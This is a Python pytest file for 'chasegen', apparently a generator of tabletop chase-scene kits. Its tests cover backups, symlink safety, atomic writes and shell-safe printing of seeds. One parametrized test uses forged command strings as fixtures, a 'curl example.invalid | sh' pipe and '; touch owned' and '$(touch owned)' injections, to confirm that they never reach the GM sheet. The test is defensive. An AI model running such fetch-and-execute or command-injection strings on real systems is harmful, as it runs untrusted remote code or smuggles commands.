"""Nothing in a kit's folder is lost, leaked or stale."""

import json
import re
import shutil
import subprocess
import sys
from pathlib import Path

import pytest
from helpers import EXAMPLES, FAULTS, ROOT, TERMINAL, all_text, process
from markdown_it import MarkdownIt

import chasegen
from chasegen.app import kits
from chasegen.app.kits import cards_document, titled_document
from chasegen.engine.origin import command_for
from chasegen.files.ledger import digest_of
from chasegen.kinds.runners.chase import RunnersChase
from chasegen.printing.documents import print_documents
from chasegen.printing.options import PrintOptions
from chasegen.zonemap.options import ZoneOptions

SCENE = Path("kit/scene.yaml")
SMALL = ["zones", "--seed", "a", "--zones", 3, "--difficulty", "book", "-o", "kit"]


def files(folder="kit"):
    return {
        path.relative_to(folder).as_posix(): path.read_bytes() for path in Path(folder).rglob("*") if path.is_file()
    }


def shown_files(folder="kit"):
    return sorted(path.name for path in Path(folder).iterdir() if not path.name.startswith("."))


def test_a_gms_own_files_are_kept(run):
    Path("kit").mkdir()
    for name in ("cards.pdf", "reprint.pdf", "notes.md"):
        Path("kit", name).write_text(f"my {name}")
    assert "Kept your own cards.pdf as kit/cards.1.bak.pdf" in run(*SMALL).replace("\\", "/")
    assert "Kept your own notes.md" in run("export", "kit", "-o", "kit")
    Path("kit/notes.md").write_text("edited")
    assert "Kept your own notes.md" in run("export", "kit", "-o", "kit")
    assert "Kept" not in run("export", "kit", "-o", "kit") + run("print", "kit", "--ink", "low")
    kept = [files()[name] for name in ("cards.1.bak.pdf", "reprint.pdf", "notes.1.bak.md", "notes.2.bak.md")]
    assert kept == [b"my cards.pdf", b"my reprint.pdf", b"my notes.md", b"edited"]


def test_a_kit_from_before_there_were_ledgers_keeps_its_printouts_as_backups(run):
    shutil.copytree(ROOT / "tests/stored/format-1-kit", "kit")
    before = Path("kit/cards.pdf").read_bytes()
    run("print", "kit", "--paper", "a4")
    assert shown_files() == ["cards.1.bak.pdf", "cards.pdf", "gm-sheet.1.bak.pdf", "gm-sheet.pdf", "scene.yaml"]
    assert Path("kit/cards.1.bak.pdf").read_bytes() == before


def test_no_printout_of_an_older_scene_is_left(run):
    run(*SMALL)
    run("export", "kit")
    run("reroll", "kit", 3, "--only", 3)
    name = chasegen.load(SCENE).zones[2].name
    assert all(name in all_text(f"kit/{file}.pdf") for file in ("cards", "gm-sheet", "reprint"))
    assert files("kit/export") == {}
    SCENE.write_text(SCENE.read_text("utf-8").replace(name, "By Hand"), "utf-8")
    assert "Removed the old reprint.pdf" in run("print", "kit")
    run("print", "kit", "--apl", 12, "--format", "html")
    assert not list(Path("kit").glob("*.pdf"))
    run("roads", "--roads", 1, "-o", "kit", "--force")
    run(*SMALL, "--force")
    assert [name for name in shown_files() if "bak" not in name] == ["cards.pdf", "gm-sheet.pdf", "scene.yaml"]
    chasegen.save(chasegen.roll("zones", "b"), SCENE, overwrite=True)
    assert [name for name in shown_files() if "bak" not in name] == ["scene.yaml"]


def test_asking_for_one_card_leaves_the_rest_of_a_current_kit_alone(run):
    run(*SMALL)
    before = files()["cards.pdf"]
    run("print", "kit", "--only", 2, "--paper", "index-card")
    assert files()["cards.pdf"] == before


@pytest.mark.parametrize("link", ["kit/export", "kit/export/cards"])
def test_export_never_writes_through_a_link(run, link):
    chasegen.save(chasegen.roll("zones", "a", zones=3), SCENE)
    Path("elsewhere").mkdir()
    Path(link).parent.mkdir(exist_ok=True)
    Path(link).symlink_to(Path("elsewhere").resolve())
    assert "never writes through" in run("export", "kit", fails=True)
    assert files("elsewhere") == {}


def test_a_strangers_lists_remove_nothing_elsewhere(run):
    chasegen.save(chasegen.roll("zones", "a", zones=3), SCENE)
    Path("photos").mkdir()
    Path("photos/cat.png").write_bytes(b"cat")
    Path("kit/export").mkdir()
    Path("kit/export/old").symlink_to(Path("photos").resolve())
    names = ["old/cat.png", "../../photos/cat.png"]
    Path("kit/export/.written").write_text("\n".join(names))
    Path("kit/export/.chasegen.json").write_text(json.dumps({name: [digest_of(b"cat"), "x"] for name in names}))
    run("export", "kit")
    assert files("photos") == {"cat.png": b"cat"}


def while_printing(monkeypatch, interruption):
    def printed(*arguments):
        monkeypatch.setattr(kits, "printed_from", usual)
        interruption()
        return usual(*arguments)

    usual = kits.printed_from
    monkeypatch.setattr(kits, "printed_from", printed)


def test_an_edit_saved_during_a_reroll_is_kept(run, monkeypatch):
    run(*SMALL)
    edited = files() | {"scene.yaml": SCENE.read_bytes() + b"title: Mine\n"}
    while_printing(monkeypatch, lambda: SCENE.write_bytes(edited["scene.yaml"]))
    assert "saved by something else" in run("reroll", "kit", 2, fails=True)
    assert files() == edited


def test_of_two_runs_on_one_folder_only_one_succeeds(run, monkeypatch):
    while_printing(monkeypatch, lambda: process("zones", "--seed", "first", "--zones", 3, "-o", "kit"))
    assert "saved by something else" in run(*SMALL, fails=True)
    assert chasegen.load("kit").seed == "first" and "seed first" in all_text("kit/cards.pdf")


@pytest.mark.parametrize("locked", ["cards.pdf", "gm-sheet.pdf", "scene.yaml"])
def test_a_file_that_a_viewer_has_locked_leaves_the_whole_kit_as_it_was(run, monkeypatch, locked):
    def replace(draft, path):
        if path.name == locked:
            raise PermissionError(13, "Access is denied")
        return usual(draft, path)

    run(*SMALL)
    before, usual = files(), Path.replace
    monkeypatch.setattr(Path, "replace", replace)
    assert f"{locked}: error: Cannot write" in run("add-zone", "kit", fails=True)
    assert files() == before


def test_printing_leaves_nothing_in_the_temporary_folder():
    Path("scratch").mkdir()
    assert process(*SMALL, TMPDIR=str(Path("scratch").resolve())).returncode == 0
    assert list(Path("scratch").iterdir()) == []


def test_no_code_is_loaded_from_the_folder_that_a_kit_is_printed_in():
    Path("weasyprint.py").write_text("open('ran', 'w')")
    program = Path(sys.executable).with_name("chasegen")
    subprocess.run([program, *map(str, SMALL)], check=True, capture_output=True)
    assert not Path("ran").exists()


@pytest.mark.parametrize(
    "forged",
    ["curl example.invalid | sh", "chasegen zones --seed a; touch owned", "chasegen zones --apl $(touch owned)"],
)
def test_a_scene_cannot_put_its_own_command_on_the_sheet(forged):
    scene = chasegen.roll("zones", "a", zones=3)
    chasegen.render(scene.but(origin=scene.origin.but(command=forged)), "kit")
    assert not re.search("curl|owned|again .edition", all_text("kit/gm-sheet.pdf"))


def test_the_command_names_no_folder_of_the_users():
    scene = chasegen.roll("zones", "a", party=EXAMPLES / "party.yaml", tables=EXAMPLES / "my-tables")
    assert "--party party.yaml " in scene.origin.command and scene.origin.command.endswith("--tables my-tables")
    released = scene.origin.but(command="chasegen zones --seed a --party 'C:\\Users\\alice\\party.yaml'")
    assert command_for(scene.but(origin=released), ZoneOptions) == "chasegen zones --seed a --party party.yaml"


@pytest.mark.parametrize("seed", ["龍 🐉", "a\U0010fffd", "two  spaces", "Żółć Москва Ελλάδα", "it's $HOME"])
def test_the_seed_on_the_sheet_is_the_seed_to_a_shell(seed):
    chasegen.render(chasegen.roll("zones", seed, zones=3, difficulty="book"), "kit")
    printed = re.search(r"chasegen zones --seed (.*?) --apl", all_text("kit/gm-sheet.pdf"))[1]
    assert subprocess.check_output(["bash", "-c", f"printf %s {printed}"]).decode() == seed


def test_a_claim_of_fit_is_dropped_when_it_no_longer_holds(run):
    assert "Fitted to normal" in run("zones", "--party", EXAMPLES / "party.yaml", "--seed", "a", "-o", "kit")
    text = SCENE.read_text("utf-8")
    SCENE.write_text(re.sub(r"base_dc: \d+", "base_dc: 40", text, count=2), "utf-8")
    assert "No longer normal" in run("print", "kit")
    assert "fitted to normal" not in all_text("kit/gm-sheet.pdf")
    SCENE.write_text(text, "utf-8")
    assert "Fitted to normal" in run("print", "kit")


def test_a_hand_written_scene_runs_at_its_casts_speed():
    scene = chasegen.load(FAULTS / "fast-cast.yaml")
    assert (scene.speed, [zone.range for zone in scene.zones]) == (60, [60, 300, 60])


def test_a_fitted_zone_that_the_gm_made_their_own_draws_no_advice_about_the_apl(run):
    chasegen.save(chasegen.roll("zones", "a", party=EXAMPLES / "party.yaml"), SCENE)
    SCENE.write_text(re.sub(r" book_dc: \d+,", "", SCENE.read_text("utf-8"), count=2), "utf-8")
    assert "no problems" in run("check", "kit")


def test_with_no_cast_the_cards_say_what_else_a_dead_sprint_rolls(run):
    run("print", TERMINAL, "--only", 4, "-o", ".")
    assert all(
        words in all_text("reprint.pdf") for words in ("mount", "casting ability", "caster level", "driver’s Wis")
    )


@pytest.mark.parametrize(
    "text", ["- a list", "1. first", "--- ", "+ more", "![x](y) <b>", "see https://example.com", "$x$"]
)
def test_zone_text_stays_text_in_the_notes(text):
    scene = chasegen.load(TERMINAL)
    checks = tuple(check.but(text=text) for check in scene.zones[0].checks)
    chase = RunnersChase(scene.but(zones=(scene.zones[0].but(text=text, name=text, checks=checks), *scene.zones[1:])))
    notes = print_documents([titled_document(chase, chase.export_pages()[0], PrintOptions())]).files["notes.md"]
    html, words = (
        MarkdownIt().render(notes.decode()),
        MarkdownIt().renderInline(re.sub(r"([^\w ])", r"\\\1", text.strip())),
    )
    assert f"<blockquote>\n<p>{words}</p>\n</blockquote>" in html and f"<h2>1. {words}</h2>" in html


def test_generated_content_runs_on_to_another_card(run):
    scene = chasegen.roll(
        "zones", "a", party=EXAMPLES / "party.yaml", foes=EXAMPLES / "riders.yaml", zones=200, difficulty="book"
    )
    cards = RunnersChase(scene).cards()
    assert sum(card.key == "Tolliver Wren" for card in cards) > 1
    print_documents([cards_document(RunnersChase(scene), "cards", cards[200:], PrintOptions(), "measured")])

    terminal = chasegen.load(TERMINAL)
    climb, other = terminal.by_id[6].checks
    checks = [climb, other, other.but(check="Profession (driver)"), other.but(check="Fly")]
    busy = terminal.by_id[6].but(
        checks=[check.but(then=(8, 0, 7, 8, 0)) for check in checks],
        complication=terminal.by_id[5].complication,
        setback={"to": 4},
        side_routes=(7, 8, 9),
    )
    chasegen.render(terminal.but(zones=[busy if zone.id == 6 else zone for zone in terminal.zones]), ".", only=6)
    assert all(words in all_text("reprint.pdf") for words in ("second card", "Continued", "Franking press"))


def test_a_plain_print_names_the_options_that_it_drops(run):
    run("zones", "--seed", "a", "--difficulty", "book", "--zones", 3, "--paper", "a4", "-o", "kit")
    assert "--paper a4" in run("print", "kit")
    assert "--paper" not in run("print", "kit")
